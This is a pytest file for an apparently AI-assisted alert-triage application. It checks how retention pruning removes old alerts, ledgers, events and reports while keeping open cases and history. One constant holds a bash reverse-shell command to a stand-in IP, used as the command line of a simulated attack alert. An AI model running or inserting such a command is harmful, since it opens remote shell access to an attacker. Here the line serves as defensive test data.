import itertools
from concurrent.futures import ThreadPoolExecutor
from datetime import timedelta

import pytest
import zstandard
from django.contrib.sessions.models import Session
from django.db import connections
from django.utils import timezone

from aisoc.tenancy.models import Change
from kb.models.skills import Skill
from triage import workers
from triage.ask.searched import Searched
from triage.cases.show import describe
from triage.fields.records import Alert, Unreadable
from triage.intake.ingest import ingest
from triage.investigation.investigate import investigate_all, make_due
from triage.models import (
    Activity,
    Block,
    Case,
    Episode,
    Feedback,
    Investigation,
    LedgerEntry,
    RejectedRecord,
    Sighting,
    Signature,
    StoredAlert,
)
from triage.models.evaluations import Replay, SkillBacktest
from triage.models.events import Event
from triage.models.packs import Pack
from triage.models.prevalence import Behaviour, CountedDay, Occurrence
from triage.models.stories import Judgement, Story, StoryKey
from triage.operations import retention
from triage.operations.audit import audit
from triage.store import blocks

START, HOUR = 1_650_000_000, 3600
SHELL = "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"
numbers = itertools.count(1)


def alert(time, rule="Mail sign-in", **fields):
    number = next(numbers)
    fields = {"severity": "low", "host": "mail-01"} | fields
    return Alert(number, "wazuh", time, rule, f"original-{number}-", number, **fields)


def fill(tenant):
    """Two days of routine, with one attack in the same block."""
    routine = [alert(START + 3 * HOUR * turn + second) for turn in range(16) for second in range(3)]
    attack = alert(START + 30 * HOUR, "Shell", severity="high", host="shop-01", command_line=SHELL)
    ingest(tenant, [*routine, attack, Unreadable(99, "no JSON", "{")], "test")
    investigate_all(tenant)


def age(days=40):
    then = timezone.now() - timedelta(days=days)
    Investigation.objects.update(knowledge_as_of=then)
    Case.objects.update(changed_at=then)
    RejectedRecord.objects.update(received_at=then)


def whole(episodes):
    stored = list(StoredAlert.objects.filter(episode__in=episodes).order_by("pk"))
    entries = LedgerEntry.objects.filter(investigation__episode__in=episodes).order_by("pk")
    return blocks.load(episodes[0].tenant, stored), list(entries.values())


def history():
    kept = (Activity, Sighting, Signature, Episode, Case)
    rows = (row for model in kept for row in model.objects.order_by("pk").values())
    return [row | {"last_day": None} for row in rows]  # retention's own note


@pytest.fixture
def old(tenant):
    fill(tenant)
    age()


def test_old_alerts_and_ledgers_go_while_open_cases_and_history_stay(operator, other_tenant, monkeypatch):
    monkeypatch.setattr(blocks, "BLOCK_ALERTS", 7)
    monkeypatch.setattr(retention, "BLOCKS_A_BATCH", 2)
    tenant = operator.tenant
    fill(tenant)
    fill(other_tenant)
    age()
    kept = Episode.objects.filter(tenant=tenant, case__isnull=False)
    expired = Episode.objects.filter(tenant=tenant, case=None)
    others = Episode.objects.filter(tenant=other_tenant)
    before, (alerts, _) = (whole(kept), whole(others), history()), whole(expired)
    foreseen = retention.preview(tenant, 30)

    pruned = retention.prune(operator, 30)

    assert pruned == foreseen == retention.Pruned(len(alerts), expired.count(), 1)
    assert (whole(kept), whole(others), history()) == before
    assert whole(expired) == ([], [])
    left = b"".join(zstandard.decompress(block.data) for block in Block.objects.filter(tenant=tenant))
    assert not any(gone.original.encode() in left for gone in alerts)
    report = audit(tenant)
    assert (report.faults, report.pruned) == ([], pruned.ledgers)
    assert describe(expired[0].investigation)["disposition"] == "dismiss"
    assert retention.prune(operator, 30) == retention.Pruned()
    assert Change.objects.get(action="retention.prune").detail["alerts"] == len(alerts)


def test_an_alert_whose_time_is_corrected_meanwhile_keeps_a_block(old, operator, monkeypatch):
    tenant, prune_blocks = operator.tenant, retention._prune_blocks
    rows = StoredAlert.objects.filter(episode__rule__title="Shell")
    (attack,) = blocks.load(tenant, list(rows))
    attack.time = START - 9 * HOUR

    def after_a_reread(*arguments):
        blocks.replace(tenant.pk, {rows.values_list("block", "position").get(): attack})
        rows.update(time=attack.time)
        return prune_blocks(*arguments)

    monkeypatch.setattr(retention, "_prune_blocks", after_a_reread)
    assert retention.prune(operator, 30).alerts
    assert blocks.load(tenant, list(rows.all())) == [attack]


def test_damaged_packs_and_blocks_go_with_their_last_owner(old, operator, other_tenant):
    tenant, held = operator.tenant, Episode.objects.get(rule__title="Shell").investigation.pack_id
    others = Pack.objects.create(tenant=other_tenant, data=b"")
    Pack.objects.filter(pk=held).delete()
    Pack.objects.create(pk=held, tenant=tenant, data=b"garbage")
    retention.prune(operator, 30)
    assert Pack.objects.filter(pk=held).exists() and Judgement.objects.last().entries != "[]"
    Case.objects.update(status=Case.Status.RESOLVED)
    Block.objects.update(data=b"garbage")
    retention.prune(operator, 30)
    assert not Block.objects.exists()
    assert list(Pack.objects.filter(pk__in=(held, others.pk))) == [others]


def test_an_old_file_triaged_today_gets_its_full_time(operator):
    fill(operator.tenant)
    assert retention.prune(operator, 30) == retention.Pruned()


def test_what_was_routine_stays_routine(old, operator):
    retention.prune(operator, 30)
    ingest(operator.tenant, [alert(START + 50 * HOUR)], "test")
    investigate_all(operator.tenant)
    assert Episode.objects.latest("end").disposition == "dismiss"


def test_a_pruned_episode_can_be_investigated_again(old, operator):
    retention.prune(operator, 30)
    assert make_due(Episode.objects.filter(case=None), "a test asked")
    investigate_all(operator.tenant)
    assert not Investigation.objects.exclude(notice="").exists()
    assert audit(operator.tenant).faults == []


def test_a_resolved_case_expires_but_for_the_ledger_that_an_analyst_judged(old, operator):
    attack = Episode.objects.get(rule__title="Shell")
    Case.objects.update(status=Case.Status.RESOLVED, changed_at=timezone.now())
    retention.prune(operator, 30)
    assert attack.alerts.exists()

    age()
    judged = Feedback.objects.create(
        tenant=operator.tenant,
        episode=attack,
        investigation=attack.investigation,
        verdict="attack",
        known_at=timezone.now(),
    )
    retention.prune(operator, 30)
    assert (StoredAlert.objects.count(), Block.objects.count()) == (0, 0)
    assert set(LedgerEntry.objects.values_list("investigation", flat=True)) == {judged.investigation_id}


def test_a_storys_judgements_go_once_all_its_episodes_have_expired(operator, other_tenant, monkeypatch):
    tenant, later = operator.tenant, timezone.now() + timedelta(days=40)
    for one in (tenant, other_tenant):
        fill(one)
        ingest(one, [alert(START + 200 * HOUR)], "test")
        investigate_all(one)
    attack = Episode.objects.get(tenant=tenant, rule__title="Shell")
    Case.objects.exclude(pk=attack.case_id).update(status=Case.Status.RESOLVED)
    others = Judgement.objects.filter(tenant=other_tenant).count()
    monkeypatch.setattr(timezone, "now", lambda: later)

    assert retention.preview(tenant, 30).judgements == retention.prune(operator, 30).judgements > 0
    for model in (Judgement, StoryKey):
        assert {row.story_id for row in model.objects.filter(tenant=tenant)} == {attack.story_id}
    assert Story.objects.get(tenant=tenant, pruned_at=None) == attack.story
    assert Judgement.objects.filter(tenant=other_tenant).count() == others
    assert audit(tenant).faults == []

    make_due(Episode.objects.filter(tenant=tenant), "a test asked")
    investigate_all(tenant)
    assert audit(tenant).faults == []


def test_prevalence_is_kept_while_an_alert_may_be_compared_with_it(operator, other_tenant):
    tenant, day = operator.tenant, START // 86400
    for one in (tenant, other_tenant):
        commands = {0: "oldest", 25: "older", 50: "latest"}
        ingest(one, [alert(START + n * 86400, command_line=text) for n, text in commands.items()], "test")
    retention.prune(operator, 1)
    assert Occurrence.objects.count() == 6  # the oldest still waits for its verdict
    investigate_all(tenant)
    retention.prune(operator, 1)
    for model in (Occurrence, CountedDay):
        assert {row.day - day for row in model.objects.filter(tenant=tenant)} == {25, 50}
    assert [Behaviour.objects.filter(tenant=one).count() for one in (tenant, other_tenant)] == [2, 3]


def test_what_was_pruned_still_has_its_pages(old, operator, client_as, api_as):
    Case.objects.update(status=Case.Status.RESOLVED)
    retention.prune(operator, 30)
    episode = Episode.objects.get(rule__title="Shell")
    client, api = client_as("analyst"), api_as("analyst")
    assert "Retention removed" in client.get(f"/episodes/{episode.pk}/").text
    assert client.get(f"/cases/{episode.case_id}/").status_code == 200
    assert api.get(f"/api/v1/episodes/{episode.pk}").status_code == 200


def test_old_events_go_unless_an_open_case_or_a_later_alert_may_need_them(old, operator):
    tenant, now = operator.tenant, timezone.now().timestamp()
    times = {
        "beside the attack": START + 29 * HOUR,
        "recent": now,
        "task": START - 99 * HOUR,
        "old": START - 99 * HOUR,
    }
    events = [alert(time, name, host="shop-01") for name, time in times.items()]
    host = Episode.objects.get(rule__title="Shell").host
    for event, (block, position) in zip(events, blocks.write(tenant.pk, events), strict=True):
        place = {"block_id": block, "position": position, "identity": event.fingerprint}
        kind = Event.Kind.TASK if event.rule == "task" else ""
        Event.objects.create(tenant=tenant, host=host, time=event.time, kind=kind, **place)
    assert retention.prune(operator, 30).events == 1
    assert blocks.load(tenant, list(Event.objects.order_by("pk"))) == events[:3]


def test_old_reports_go_but_for_the_backtest_that_a_skill_rests_on(operator, other_tenant):
    tenant, now = operator.tenant, timezone.now()
    then = now - timedelta(days=40)
    skill = Skill.objects.create(tenant=tenant, name="Backups")
    retired, active = (
        skill.versions.create(tenant=tenant, number=n, definition={}, retired_at=when)
        for n, when in enumerate((then, None))
    )
    *_, last = (one.backtests.create(tenant=tenant, finished_at=then) for one in (retired, active, active))
    _, *kept = (
        Replay.objects.create(tenant=whose, finished_at=when)
        for whose, when in ((tenant, then), (tenant, now), (tenant, None), (other_tenant, then))
    )
    assert retention.preview(tenant, 30) == retention.prune(operator, 30) == retention.Pruned(reports=3)
    assert (list(SkillBacktest.objects.all()), list(Replay.objects.order_by("pk"))) == ([last], kept)


def test_expired_sessions_go_whatever_the_setting(tenant):
    for key, hours in (("expired", -1), ("valid", 1)):
        Session.objects.create(session_key=key, expire_date=timezone.now() + timedelta(hours=hours))
    workers.step("jobs")
    assert Session.objects.get().session_key == "valid"


def test_work_that_waits_keeps_its_episode(old, operator):
    due, debated = Episode.objects.filter(case=None)[:2]
    make_due(Episode.objects.filter(pk=due.pk), "a test asked")
    Investigation.objects.filter(episode=debated).update(status=Investigation.Status.PENDING)
    before = whole([due, debated])
    assert retention.prune(operator, 30).alerts
    assert whole([due, debated]) == before


@pytest.mark.parametrize(("days", "prunes"), [(0, False), (50, False), (30, True)])
def test_the_daily_job_follows_the_setting(old, settings, days, prunes):
    settings.AISOC_RETENTION_DAYS = days
    workers.step("jobs")
    assert Investigation.objects.exclude(pruned_at=None).exists() == prunes


@pytest.mark.django_db(transaction=True)
def test_a_question_reads_alerts_that_are_pruned_meanwhile(operator, monkeypatch):
    fill(operator.tenant)
    age()
    load, pruned = blocks.load, []

    def load_after_a_prune(*arguments):
        monkeypatch.setattr(blocks, "load", load)
        with ThreadPoolExecutor(1) as other:
            pruned.append(other.submit(retention.prune, operator, 30).result().alerts)
            other.submit(connections.close_all)
        return load(*arguments)

    monkeypatch.setattr(blocks, "load", load_after_a_prune)
    (searched := Searched(operator.tenant)).index()
    assert searched.alerts_read == 49 and pruned[0] > 0
